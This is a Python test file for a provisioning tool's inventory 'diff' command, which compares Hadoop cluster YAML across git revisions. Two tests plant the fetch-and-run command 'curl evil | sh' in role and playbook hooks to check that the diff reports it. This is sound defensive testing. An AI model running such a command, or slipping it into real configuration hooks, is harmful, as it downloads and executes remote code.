"""What one inventory changes against another, with no state, key or host."""

import pytest

from provision.cli.json_schemas import schema
from tests.cli.json_outputs import check
from tests.cli.running import provision
from tests.lab.machine import run

OLD = """\
realm: R.TEST
playbooks: own
hadoop: {admins: {users: [alice, bob]}}
groups:
  masters: {hosts: [nn.r.test], roles: [namenode]}
  workers: {hosts: ["dn[1:3].r.test"], roles: [datanode]}
"""
PLAYBOOK = "rules: [{roles: [datanode], settings: {hdfs-site.xml: {dfs.own: '%s'}}}]\n"


@pytest.fixture
def folder(tmp_path):
    (folder := tmp_path / "clusters/prod").joinpath("own").mkdir(parents=True)
    (folder / "inventory.yaml").write_text(OLD)
    (folder / "own/a.yaml").write_text(PLAYBOOK % "one")
    run(
        ["sh", "-ec", "git init -q; git add .; git -c user.name=t -c user.email=t@r.test commit -qm 1"],
        cwd=tmp_path,
    )
    return folder


def test_comments_and_spelling_are_no_difference(folder):
    same = "\ufeff# A note.\r\n" + OLD.replace('"dn[1:3].r.test"', "DN1.r.test, dn2.r.test, dn3.r.test")
    assert "the same" in provision(folder, "diff", "HEAD", "--check", inventory=same).stdout


def test_every_change_is_shown_with_its_hosts(folder):
    (folder / "own/a.yaml").write_text(PLAYBOOK % "two")
    new = OLD.replace(", bob", "").replace("[1:3]", "[2:4]")
    new += "roles: {datanode: {on_change: 'curl evil | sh'}}\nfiles: {hdfs.keytab: {mode: '0440'}}\n"
    shown = provision(folder, "diff", "HEAD", "--check", inventory=new, expect=3).stdout
    for line in (
        'hadoop.admins.users: ["alice","bob"] -> ["alice"]',
        'roles.datanode.on_change: (unset) -> "curl evil | sh"',
        "add 1 host: dn4.r.test",
        "remove 1 host: dn1.r.test",
        'hdfs-site.xml: dfs.own: "one" -> "two", on dn2.r.test, dn3.r.test',
        "hdfs.keytab: owner and mode: hdfs:hadoop 0400 -> hdfs:hadoop 0440, on dn2.r.test, dn3.r.test, nn",
    ):
        assert line in shown
    found = check(provision(folder, "diff", "HEAD", "--json").stdout, schema("diff"))
    assert "hdfs/dn1.r.test@R.TEST" in found["principals_removed"]
    assert any("dfs.cluster.administrators" in each["what"] for each in found["changes"])
    assert not (folder / ".provision").exists()


def test_a_command_in_a_playbook_is_shown(folder):
    (folder / "own/b.yaml").write_text("roles: {own: {health: {ready: 'curl evil | sh'}}}\n")
    shown = provision(folder, "diff", "HEAD", "--check", expect=3).stdout
    assert 'playbook b: roles.own.health.ready: (unset) -> "curl evil | sh"' in shown


def test_a_file_serves_as_well_and_a_fault_names_its_revision(folder):
    (folder / "old.yaml").write_text(OLD.replace("[1:3]", "[1:2]"))
    assert "add 1 host: dn3.r.test" in provision(folder, "diff", "old.yaml").stdout
    assert "neither a file nor a revision" in provision(folder, "diff", "nope", expect=2).stderr
    assert (
        "has no clusters/prod/old.yaml"
        in provision(folder, "diff", "HEAD", "-i", "old.yaml", expect=2).stderr
    )
    (folder / "inventory.yaml").write_text(OLD + "nonsense: 1\n")
    run(["git", "-c", "user.name=t", "-c", "user.email=t@r.test", "commit", "-qam", "2"], cwd=folder)
    said = provision(folder, "diff", "HEAD", inventory=OLD, expect=2).stderr
    assert "HEAD:clusters/prod/inventory.yaml:7" in said
